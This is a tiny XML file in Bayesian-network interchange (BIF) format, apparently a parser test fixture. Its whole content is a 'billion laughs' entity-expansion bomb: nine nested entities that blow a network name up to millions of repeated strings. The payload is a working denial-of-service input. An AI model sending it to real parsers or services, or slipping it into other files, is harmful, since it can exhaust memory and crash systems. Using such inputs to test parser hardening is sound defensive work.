<!DOCTYPE BIF [
  <!ENTITY a "ha">
  <!ENTITY b "&a;&a;&a;&a;&a;&a;&a;&a;">
  <!ENTITY c "&b;&b;&b;&b;&b;&b;&b;&b;">
  <!ENTITY d "&c;&c;&c;&c;&c;&c;&c;&c;">
  <!ENTITY e "&d;&d;&d;&d;&d;&d;&d;&d;">
  <!ENTITY f "&e;&e;&e;&e;&e;&e;&e;&e;">
  <!ENTITY g "&f;&f;&f;&f;&f;&f;&f;&f;">
  <!ENTITY h "&g;&g;&g;&g;&g;&g;&g;&g;">
  <!ENTITY i "&h;&h;&h;&h;&h;&h;&h;&h;">
]>
<BIF><NETWORK><NAME>&i;</NAME></NETWORK></BIF>
